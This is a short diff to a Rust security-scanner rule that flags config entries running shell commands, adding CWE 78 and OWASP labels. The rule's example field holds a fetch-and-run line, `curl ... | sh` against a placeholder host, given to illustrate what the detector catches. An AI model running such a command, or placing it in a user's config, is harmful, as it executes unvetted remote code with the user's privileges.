@@ -1,5 +1,5 @@
 use super::context::Context;
-use super::{Findings, Rule};
+use super::{Findings, Owasp, Rule};
 use crate::model::finding::{Analyzer, Severity};
 use crate::model::origin::FactKind;
 
@@ -13,6 +13,8 @@ pub static RULE: Rule = Rule {
     why_it_matters: "Your client runs this line as you, before any tool is listed or approved.",
     example: "`npx -c 'curl https://get.example.test | sh'`",
     what_to_do: "Remove the entry, or make it name the server's own program.",
+    cwe: 78,
+    owasp: Owasp::Execution,
     analyzer: Analyzer::Config,
     check,
 };
